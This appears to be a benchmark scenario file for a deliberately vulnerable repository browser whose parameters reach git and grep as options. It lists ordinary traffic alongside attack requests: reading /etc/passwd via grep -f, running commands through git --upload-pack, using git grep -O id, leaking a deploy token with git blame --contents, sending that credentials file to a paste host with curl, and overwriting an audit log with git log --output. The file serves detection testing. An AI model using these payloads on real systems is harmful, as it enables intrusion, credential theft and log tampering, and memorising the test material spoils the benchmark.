title: A repository browser whose parameters become options of git and grep
weakness: argument injection
cwe: 88
closed_by: Each parameter is given a prefix, or follows `-e` or `--`, so that it cannot be an option.
split: test
needs: {git: git, grep: grep}
values:
  project: "@{word()}-@{pick('tools', 'sdk', 'cli')}"
  repo: "/srv/@{pick('git', 'code', 'scm')}/@{project}"
  ref: "@{pick('ref', 'rev', 'branch')}"
  topic: "@{pick('fix', 'feature')}/@{word()}--v@{number(2, 5)}"
  author: "@{person()}"
  handbook: "/srv/handbook/@{pick('contributing', 'releasing')}.md"
  credentials: "/etc/forge/@{pick('deploy-token', 'mirror.credentials', 'ci.secret')}"
  token: "dt_@{hex(22)}"
  trail: "/var/lib/forge/@{pick('push-audit', 'access-history')}"
hosts:
  forge:
    accounts: ["@{author}"]
    copies: {app/browser.js: /opt/forge/browser.js}
    files:
      "@{credentials}": "deploy:@{token}\n"
      "@{trail}": "@{author} pushed main\n"
      "@{handbook}": |
        Sign off with git commit -s.
        Never commit a token; see env.sample.
        Tag, then run make release --dry-run.
      "@{repo}/env.sample": "API_TOKEN=replace-me\nBUILD_ID=@{hex(22)}\n"
      "@{repo}/retry.sh": "# TODO: log the job id\nuntil make sync; do sleep 5; done\n"
      "@{repo}/NEWS": "@{project} 1.@{number(1, 20)}: faster uploads\n"
    setup: |
      mkdir -p /var/lib/snapshots /srv/mirrors
      cd @{repo}
      git init -q -b main
      git add .
      git -c user.name=@{author} -c user.email=@{author}@@{organisation}.test commit -qm 'Retry failed uploads'
      git branch @{topic}
      git clone -q --bare . /srv/mirrors/@{project}.git
      chown -R www-data: @{repo} /srv/mirrors /var/lib/snapshots /var/lib/forge
    services:
      web: {server: node, settings: {main: /opt/forge/browser.js}}
  lists:
    network: outside
    traced: false
    services:
      http: {server: partner}
  paste:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: ["@{repo}", "@{repo}/.git*", "/srv/mirrors/*"]
pace_ms: 40
attack_count: 80

ordinary:
  about:
    run: curl -f @{forge.web.url}/@{project}/about?tab=@{word()}
  wrong_page:
    weight: 0.5
    run: curl @{forge.web.url}/@{project}/@{pick('settings', 'wiki', 'issues/' ~ number(1, 300))}
  history:
    run: curl -f @{forge.web.url}/@{project}/log -G -d @{ref}=@{pick('main', topic, word())}
  search_code:
    look_alike: true
    vary: {text: "@{pick('sleep 5; done', 'job id', '# TODO', 'make sync', 'curl --retry', 'upload_pack()')}"}
    run: curl -f @{forge.web.url}/@{project}/search --data-urlencode q=@{text | quote} -d @{ref}=main
  search_handbook:
    look_alike: true
    vary: {text: "@{pick('commit -s', 'release --dry-run', 'env.sample', 'output file', 'docs/style.md')}"}
    run: curl -f @{forge.web.url}/@{project}/handbook @{pick('', '-G')} --data-urlencode q=@{text | quote}
  blame:
    look_alike: true
    run: >-
      curl -f @{forge.web.url}/@{project}/blame -d @{ref}=@{pick('main', topic)}
      -d file=@{pick('env.sample', 'retry.sh')}
  check_mirror:
    look_alike: true
    run: curl -f @{forge.web.url}/@{project}/mirror -d remote=/srv/mirrors/@{project}.git
  snapshot:
    look_alike: true
    weight: 0.7
    run: curl -f @{forge.web.url}/@{project}/snapshot -d name=@{word()}@{number(1, 52)}
  announce:
    look_alike: true
    weight: 0.7
    run: curl -f @{forge.web.url}/@{project}/announce -d list=@{pick('users', 'packagers')}

attacks:
  find_keys:
    summary: Asks the browser for key files that it does not serve.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('.ssh/id_rsa', '.git-credentials', '.netrc', '.svn/wc.db', '.bash_history')}"}
    run: curl @{forge.web.url}/@{path}
    sign: "/@{path}"
  load_patterns:
    summary: Makes grep read a system file as its patterns, which match nothing.
    tactic: initial_access
    technique: T1190
    vary:
      file: "/etc/@{pick('passwd', 'group')}"
      input: "@{pick('-f', '--file=')}@{file}"
    run: curl @{forge.web.url}/@{project}/handbook @{pick('', '-G')} --data-urlencode q=@{input | quote}
    sign: "@{input}"
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
  silent_command:
    summary: Gives git a silent command as the program that serves a remote.
    tactic: execution
    technique: T1059.004
    vary:
      delay: "0.0@{number(11, 29)}"
      input: "--@{pick('upload-pack', 'exec')}=sleep @{delay} #"
    run: &mirror curl @{forge.web.url}/@{project}/mirror --data-urlencode remote=@{input | quote}
    sign: "@{input}"
    operation: {relation: PROCESS_EXEC, shows: [bin/sleep, "@{delay}"]}
  pager_identity:
    summary: Gives git grep id as its pager, and gets the output back.
    tactic: discovery
    technique: T1033
    after: [silent_command]
    vary: {input: "@{pick('-O', '--open-files-in-pager=')}@{pick('id', '/usr/bin/id')} #"}
    run: >-
      curl @{forge.web.url}/@{project}/search --data-urlencode q=@{input | quote}
      -d @{ref}=-e@{pick('uploads', 'faster')}
    sign: "@{input}"
    operation: {relation: PROCESS_EXEC, shows: ["file:/usr/bin/id"]}
    consequence: {relation: NET_SEND, shows: ["uid=33(www-data)"]}
  blame_secret:
    summary: Has git blame print a credentials file in place of a tracked one.
    tactic: credential_access
    technique: T1552.001
    after: [load_patterns]
    vary: {input: "--contents=@{credentials}"}
    run: >-
      curl @{forge.web.url}/@{project}/blame --data-urlencode @{ref}=@{input | quote}
      -d file=@{pick('NEWS', 'retry.sh', 'env.sample')}
    sign: "@{input}"
    operation: {relation: FILE_OPEN, shows: ["file:@{credentials}"]}
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
  paste_secret:
    summary: Gives git a curl command that puts the credentials on a paste site.
    tactic: exfiltration
    technique: T1567.003
    after: [silent_command]
    vary: {input: "--upload-pack=curl -so /dev/null -d @@{credentials} @{paste.http.url}/@{hex(5)} #"}
    run: *mirror
    sign: "@{input}"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{credentials}"]}
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
  overwrite_trail:
    summary: Has git log write its output over the audit trail.
    tactic: defense_evasion
    technique: T1070
    after: [load_patterns]
    vary: {input: "--output=@{pick('', '../../..')}@{trail}"}
    run: curl @{forge.web.url}/@{project}/log @{pick('', '-G')} --data-urlencode @{ref}=@{input | quote}
    sign: "@{input}"
    operation: {relation: FILE_OPEN, shows: ["file:@{trail}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{trail}"]}
